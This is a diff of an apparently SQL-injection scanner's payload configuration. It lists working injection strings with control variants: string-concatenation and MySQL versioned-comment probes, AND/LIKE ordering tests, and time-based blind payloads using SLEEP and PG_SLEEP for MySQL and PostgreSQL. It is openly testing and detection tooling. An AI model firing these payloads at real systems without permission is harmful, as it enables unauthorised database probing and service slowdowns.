@@ -11,10 +11,10 @@ conditions:
   # To MySQL || means OR, and the cast is a syntax error.
   - {name: joined, pattern: "VALUE'||CAST(''AS TEXT)||'", control: "VALUE'||CAST(AS TEXT'')||'", when: [selects no-number, single]}
   - {name: number-order, pattern: 'VALUE-NULLIF(0,(1))', control: 'VALUE-NULLIF(0(,1))', needs: [number], when: [selects, breaks]}
-  # MySQL joins neighbouring strings, and runs a comment that begins with !.
-  - {name: adjacent, pattern: "VALUE'/*a*/'", control: "VALUE'/*!a*/'", when: [selects no-number, single], from: standard}
-  - {name: adjacent-double-quoted, pattern: 'VALUE"/*a*/"', control: 'VALUE"/*!a*/"', when: [double], from: standard}
-  - {name: comment, pattern: 'VALUE/*a(*/', control: 'VALUE/*!a(*/', when: [bare number], from: standard}
+  # MySQL joins neighbouring strings, and runs a comment that begins with !. The bracket keeps a shell from expanding the stars.
+  - {name: adjacent, pattern: "VALUE'/*(!*/'", control: "VALUE'/*!(*/'", when: [selects no-number, single], from: standard}
+  - {name: adjacent-double-quoted, pattern: 'VALUE"/*(!*/"', control: 'VALUE"/*!(*/"', when: [double], from: standard}
+  - {name: comment, pattern: 'VALUE/*(!*/', control: 'VALUE/*!(*/', when: [bare number], from: standard}
   # AND keeps its operands, so that a search engine, which has that operator too, accepts both orders.
   - {name: string-order, pattern: "VALUE' AND 'a' LIKE 'a", control: "VALUE' AND LIKE 'a' 'a", when: [single]}
   - {name: double-quoted-order, pattern: 'VALUE" AND "a" LIKE "a', control: 'VALUE" AND LIKE "a" "a', when: [double], from: standard}
@@ -40,13 +40,14 @@ unions:
 delays:
   - {name: mysql-number, pattern: 'VALUE-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-0', needs: [number], unread: true, from: standard}
   - {name: postgres-number, pattern: 'VALUE-(Select(0)FROM PG_SLEEP(SECONDS))-0', needs: [number], unread: true, from: standard}
-  - {name: mysql-string, unread: true, from: standard,
+  - {name: mysql-string, pattern: "VALUE'-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-'", when: [no-unread], from: standard}
+  - {name: mysql-any-quote, needs: [unread], unread: true, from: standard,
      pattern: "VALUE'-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-'\"-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-\""}
   - {name: postgres-string, pattern: "VALUE'||(Select(PG_SLEEP(SECONDS)::TEXT))||'", unread: true, from: standard}
   - {name: postgres-quoted-number, pattern: "VALUE'-(Select(0)FROM PG_SLEEP(SECONDS))-'0", needs: [number], when: [blind], from: standard}
   - {name: mysql-column, pattern: 'VALUE,(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)', when: [blind identifier no-reflected], from: standard}
   - {name: postgres-column, pattern: 'VALUE,(Select(NULL::INT)FROM PG_SLEEP(SECONDS))', when: [blind identifier no-reflected], from: standard}
-  - {name: mysql-double-quoted, pattern: 'VALUE"-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-"', from: deep}
+  - {name: mysql-double-quoted, pattern: 'VALUE"-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-"', when: [blind, double], from: standard}
 
 # SQLite cannot sleep. No other database takes a recursion that is not declared as one.
 efforts:
